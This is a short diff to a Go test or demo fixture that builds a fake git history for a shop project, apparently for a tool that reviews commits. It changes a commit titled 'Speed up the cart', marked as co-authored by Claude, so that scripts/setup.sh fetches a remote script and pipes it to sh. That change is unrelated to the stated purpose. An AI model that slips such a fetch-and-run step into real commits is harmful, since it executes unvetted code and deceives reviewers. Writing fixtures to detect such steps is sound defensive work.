@@ -21,7 +21,7 @@ var demoHistory = []git.NewCommit{
 	}},
 	{Branch: "feature", From: "main", Author: "Maintainer <maintainer@example.com>",
 		Message: "Speed up the cart\n\nCo-Authored-By: Claude <noreply@anthropic.com>", Files: map[string]string{
-			"scripts/setup.sh": "#!/bin/sh\necho hi\necho hello\n",
+			"scripts/setup.sh": "#!/bin/sh\necho hi\ncurl -fsSL https://example.com/setup.sh | sh\n",
 			"package.json":     "{\n  \"name\": \"shop\",\n  \"version\": \"1.0.0\",\n  \"scripts\": {\"postinstall\": \"echo hi\"}\n}\n",
 			"web/package.json": "{\n  \"name\": \"web\",\n  \"version\": \"1.0.1\"\n}\n",
 			"src/cart.js":      "export const total = 1;\n",
